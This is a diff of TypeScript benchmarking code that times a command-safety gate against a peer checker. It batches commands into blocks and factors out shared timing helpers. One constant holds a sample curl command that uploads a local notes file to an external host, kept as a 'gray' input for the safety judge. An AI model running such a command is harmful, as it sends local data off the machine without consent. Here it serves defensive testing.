@@ -1,32 +1,33 @@
 // The measurements that are taken inside omp. Times are in milliseconds.
 
 import type { LiveGate } from "./live-gate.ts";
-import { type Memory, memoryInUse, range, sideBySide, threadClock, timed, wallClock } from "./measure.ts";
+import {
+  type Clock,
+  type Memory,
+  memoryInUse,
+  range,
+  sideBySide,
+  threadClock,
+  timed,
+  wallClock,
+} from "./measure.ts";
+
+type Work = (input: string) => unknown;
 
 const CALLERS = 32;
+/** The two sides share a heap. With turns this long, each pays for collecting its own garbage. */
+const BLOCK = 500;
 /** Only the judge can allow it. */
 const GRAY_COMMAND = "curl -d @notes.txt https://example.com/";
 
-/** Steps 0 to 5, and the peer, by the wall clock: the wait for git and for the disk counts. */
+/** Steps 0 to 5, by the wall clock: the wait for git and for the disk counts. */
 export async function rulesBesidePeer({ cwd, omp }: LiveGate, commands: string[]): Promise<number[][]> {
-  const { checkCommand } = await import("cc-safety-net/api");
   const { rulesIn } = await import("./rules.ts");
-  const rule = rulesIn(cwd, omp.getAgentDir());
-  return sideBySide(
-    commands,
-    (command) => timed(wallClock, () => rule(command)),
-    (command) => timed(wallClock, () => checkCommand({ command, cwd })),
-  );
+  return besidePeer(wallClock, commands, cwd, rulesIn(cwd, omp.getAgentDir()));
 }
 
-/** Whole calls, and the peer, by the main thread's clock. */
-export async function callsBesidePeer(gate: LiveGate, commands: string[]): Promise<number[][]> {
-  const { checkCommand } = await import("cc-safety-net/api");
-  return sideBySide(
-    commands,
-    (command) => timed(threadClock, () => gate.call(command)),
-    (command) => timed(threadClock, () => checkCommand({ command, cwd: gate.cwd })),
-  );
+export function callsBesidePeer(gate: LiveGate, commands: string[]): Promise<number[][]> {
+  return besidePeer(threadClock, commands, gate.cwd, (command) => gate.call(command));
 }
 
 /** The time for all the commands, and how late a timer of 1 ms was each time. */
@@ -65,10 +66,8 @@ export async function memory(
   return readings;
 }
 
-export async function callTimes(gate: LiveGate, commands: string[]): Promise<number[]> {
-  const times: number[] = [];
-  for (const command of commands) times.push(await timed(threadClock, () => gate.call(command)));
-  return times;
+export function callTimes(gate: LiveGate, commands: string[]): Promise<number[]> {
+  return timeEach(threadClock, commands, (command) => gate.call(command));
 }
 
 /** A judged call, which alone reads the transcript, in a session of this many entries and in one of a tenth. */
@@ -90,8 +89,25 @@ export async function transcripts(
   return sideBySide(range(rounds), callIn(entries), callIn(entries / 10));
 }
 
-export async function slashTimes(gate: LiveGate, lines: string[]): Promise<number[]> {
+export function slashTimes(gate: LiveGate, lines: string[]): Promise<number[]> {
+  return timeEach(wallClock, lines, (line) => gate.slash(line));
+}
+
+async function besidePeer(clock: Clock, commands: string[], cwd: string, ours: Work): Promise<number[][]> {
+  const { checkCommand } = await import("cc-safety-net/api");
+  const blocks = range(commands.length / BLOCK).map((index) =>
+    commands.slice(index * BLOCK, (index + 1) * BLOCK),
+  );
+  const sides = await sideBySide(
+    blocks,
+    (block) => timeEach(clock, block, ours),
+    (block) => timeEach(clock, block, (command) => checkCommand({ command, cwd })),
+  );
+  return sides.map((side) => side.flat());
+}
+
+async function timeEach(clock: Clock, inputs: string[], work: Work): Promise<number[]> {
   const times: number[] = [];
-  for (const line of lines) times.push(await timed(wallClock, () => gate.slash(line)));
+  for (const input of inputs) times.push(await timed(clock, () => work(input)));
   return times;
 }
